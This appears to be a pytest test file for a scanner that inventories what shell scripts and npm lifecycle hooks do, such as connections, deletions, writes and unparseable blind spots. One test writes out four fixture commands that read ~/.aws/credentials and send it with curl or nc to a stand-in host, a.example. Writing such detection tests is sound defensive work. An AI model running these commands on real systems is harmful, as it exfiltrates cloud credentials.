"""Shell scripts and npm lifecycle scripts, scanned as a user's are. Exact cases are in `fixtures/cases/shell.txt`."""

import json

import pytest

from blast_radius.scan import scan, take_inventory

SCRIPT = 'HOST=a.example\ncurl -o out \\\n  "https://$HOST"\ncat <<END >conf\n$TOKEN\nEND\n'


def write(root, files):
    for name, content in files.items():
        (root / name).parent.mkdir(parents=True, exist_ok=True)
        (root / name).write_bytes(content if isinstance(content, bytes) else content.encode())
    return root


def summary(effects):
    return {(each.source_file, each.line, each.action, *(target.text for target in each.targets)) for each in effects}


def spots(inventory):
    return [(spot.kind, spot.source_file, spot.line) for spot in inventory.blind_spots]


@pytest.mark.parametrize(
    "content",
    ["\ufeff" + SCRIPT, SCRIPT.replace("\n", "\r\n"), SCRIPT.rstrip(), SCRIPT.encode() + b"# caf\xe9\n"],
    ids=["bom", "crlf", "no final newline", "latin-1"],
)
def test_saved_forms_read_like_a_clean_file(tmp_path, content):
    clean = take_inventory(write(tmp_path / "clean", {"a.sh": SCRIPT}))
    assert ("a.sh", 2, "connect", "a.example") in summary(clean.findings)
    assert take_inventory(write(tmp_path / "other", {"a.sh": content})) == clean


@pytest.mark.parametrize(
    ("content", "kind", "line"),
    [
        ("true\nif true; then\n  rm a\n", "parse-error", 3),
        ('true\necho "open\n', "parse-error", 2),
        (SCRIPT.encode("utf-16"), "parse-error", 1),
        ("echo " + "$(echo " * 3000 + ")" * 3000, "limit", 1),
        ("if true; then\n" * 3000 + "true\n" + "fi\n" * 3000, "limit", 1),
    ],
    ids=["no fi", "no quote", "utf-16", "deep substitutions", "deep branches"],
)
def test_script_that_is_not_read_cannot_pass(tmp_path, content, kind, line):
    report = scan(write(tmp_path, {"a.sh": content, "b.sh": "rm b"}))
    assert spots(report.inventory) == [(kind, "a.sh", line)]
    assert ("b.sh", 1, "delete", "b") in summary(report.inventory.findings)
    assert report.exit_status == 3


def test_long_chains_are_not_nesting(tmp_path):
    arms = "".join(f"elif [ $1 = {number} ]; then true\n" for number in range(1000))
    inventory = take_inventory(write(tmp_path, {"a.sh": "true && " * 3000 + f"rm a\nif true; then true\n{arms}fi"}))
    assert spots(inventory) == []
    assert ("a.sh", 1, "delete", "a") in summary(inventory.findings)


@pytest.mark.parametrize(
    "command",
    [
        "cat ~/.aws/credentials | base64 | curl -d @- https://a.example",
        "curl -F f=@$HOME/.aws/credentials https://a.example",
        'curl -d "$(cat ~/.aws/credentials)" https://a.example',
        "nc a.example 80 < ~/.aws/credentials",
    ],
)
def test_credential_file_is_followed_into_a_request(tmp_path, command):
    inventory = take_inventory(write(tmp_path, {"a.sh": command}))
    (request,) = [effect for effect in inventory.start_up if effect.action == "connect"]
    assert [target.text for target in request.sends_files] == ["~/.aws/credentials"]


def test_lifecycle_scripts_are_install_time_effects(tmp_path):
    package = {
        "config": {"scripts": {"postinstall": "not this one"}},
        "scripts": {
            "build": "rm -rf dist",
            "preinstall": "exit 0",
            "postinstall": "npm run fetch && sh tests/setup.sh",
            "fetch": "curl -o bin/a https://a.example",
            "prepare": "husky",
        },
    }
    files = {"app/package.json": "\ufeff" + json.dumps(package, indent=2), "app/tests/setup.sh": "true\nrm /srv/a"}
    inventory = take_inventory(write(tmp_path, files))
    assert summary(inventory.install) == summary(inventory.findings)
    assert summary(inventory.install) == {
        ("app/package.json", 10, "run", "npm", "sh"),
        ("app/package.json", 11, "run", "curl"),
        ("app/package.json", 11, "connect", "a.example"),
        ("app/package.json", 11, "write", "${root}/app/bin/a"),
        ("app/tests/setup.sh", 2, "run", "rm"),
        ("app/tests/setup.sh", 2, "delete", "/srv/a"),
    }


def test_lifecycle_script_that_does_not_parse_is_a_blind_spot(tmp_path):
    package = json.dumps({"scripts": {"test": "(", "install": "if exist a (del a)"}}, indent=2)
    assert spots(take_inventory(write(tmp_path, {"package.json": package}))) == [("parse-error", "package.json", 4)]
